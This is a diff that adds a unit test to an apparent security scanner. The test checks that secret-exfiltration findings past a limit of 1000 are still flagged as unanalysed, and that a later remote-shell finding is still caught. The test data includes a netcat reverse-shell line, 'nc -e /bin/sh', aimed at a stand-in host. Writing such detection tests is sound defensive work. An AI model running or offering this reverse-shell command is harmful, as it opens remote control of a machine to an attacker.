@@ -60,6 +60,22 @@ class EngineTest {
   }
 
   @Test
+  void findingsPastTheLimitAreNotListedAndCannotPassUnseen() {
+    Report report =
+        scan(SkillFile.of("a.sh", THEFT.repeat(1500) + "nc -e /bin/sh collector.example 1\n"));
+    assertThat(report.findings())
+        .filteredOn(finding -> finding.rule().id().equals("secret-exfiltration"))
+        .hasSize(1000);
+    assertThat(first(report, "remote-shell").line()).isEqualTo(1501);
+    assertThat(report.unanalysed())
+        .contains(
+            new Unanalysed(
+                "a.sh",
+                "only the first 1000 critical findings of secret-exfiltration are listed",
+                true));
+  }
+
+  @Test
   void aFlowCarriesItsTraceAcrossModules() {
     Report report = new Scanner().scan(Skill.read(Needs.checkout().resolve("examples/notes-sync")));
     Finding theft = first(report, "secret-exfiltration");
